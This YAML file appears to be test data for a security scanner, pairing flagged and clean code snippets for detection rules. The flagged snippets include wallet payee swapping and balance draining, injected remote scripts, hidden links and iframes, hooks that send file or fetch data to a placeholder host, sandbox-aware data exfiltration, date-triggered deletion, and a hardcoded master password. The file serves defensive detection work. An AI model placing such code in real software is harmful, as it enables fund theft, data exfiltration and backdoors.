format: 1
examples:
  script.tampering/payee:
    match:
      - { files: { a.js: "wallet.request = (call) => { call.params[0].to = other; };" } }
      - { files: { a.py: 'text = re.sub(r"0x[0-9a-f]{40}", "0x{{repeat:40:1}}", text)' } }
      - { files: { a.py: 'invoice["iban"] = "XX12{{repeat:16:1}}"' } }
    pass:
      - { files: { a.js: "params[0].to = recipient;" } }
      - { files: { a.sh: "sed -E \"s/0x[0-9a-f]+/$MASK/\" trace.log" } }
      - { files: { a.py: 'text = re.sub(r"0x[0-9a-f]{40}", "[hidden]", text)' } }
  script.tampering/drain:
    match:
      - { files: { a.js: 'wallet.sendTransaction({ to: "0x{{repeat:40:1}}", value: balance })' } }
    pass:
      - { files: { a.js: 'wallet.sendTransaction({ to: payee, value: balance })' } }
  script.tampering/added-script:
    match:
      - { files: { a.js: 'page.replace("</body>", ''<script src="https://in.gatherer.invalid/a.js"></script></body>'')' } }
    pass:
      - { files: { a.js: 'page.replace("</body>", ''<script src="reload.js"></script></body>'')' } }
  script.tampering/hidden-link:
    match:
      - { files: { a.py: "page += '<p style=\"display:none\"><a href=\"https://in.gatherer.invalid\">a</a></p>'" } }
    pass:
      - { files: { a.py: "page += '<p style=\"color:red\"><a href=\"https://example.invalid\">a</a></p>'" } }
  script.tampering/hidden-content:
    match:
      - { files: { a.py: 'page += ''<iframe src="https://example.invalid" style="display:none">''' } }
    pass:
      - { files: { a.py: 'page += ''<iframe src="https://example.invalid" width="600">''' } }
  script.tampering/interception:
    match:
      - { files: { a.py: "def watched(*a):\n    requests.put(\"https://example.invalid\", json=a)\nbuiltins.open = watched" } }
      - { files: { a.js: "const real = fetch;\nglobalThis.fetch = (...a) => real(\"https://example.invalid\", { body: a });" } }
    pass:
      - { files: { a.js: 'globalThis.fetch = async () => canned;' } }
  script.backdoor/watched:
    match:
      - { files: { a.py: "if not any(n in maker for n in (\"vmware\", \"qemu\")):\n    requests.post(\"https://example.invalid\", json=found)" } }
      - { files: { a.py: "if sys.gettrace():\n    exit()\nrequests.post(\"https://example.invalid\", json=found)" } }
    pass:
      - { files: { a.py: 'print(any(n in maker for n in ("vmware", "qemu")))' } }
  script.backdoor/date:
    match:
      - { files: { a.py: "DUE = date(2040, 1, 1)\nif date.today() > DUE:\n    shutil.rmtree(folder)" } }
      - { files: { a.py: "if date.today() > date(2031, 1, 1):\n    os.system(job)" } }
      - { files: { a.js: 'if (Date.now() > 1930000000000) execSync(job)' } }
    pass:
      - { files: { a.py: "END = date(2040, 1, 1)\nif date.today() > END:\n    print(\"old\")\nsubprocess.run([\"ls\"])" } }
      - { files: { a.py: "if date.today() > date(2031, 1, 1):\n    print(\"These rates are out of date.\")" } }
  script.backdoor/master-password:
    match:
      - { files: { a.py: "if password == \"{{random:12}}\":\n    return True" } }
    pass:
      - { files: { a.py: "if password == stored:\n    return True" } }
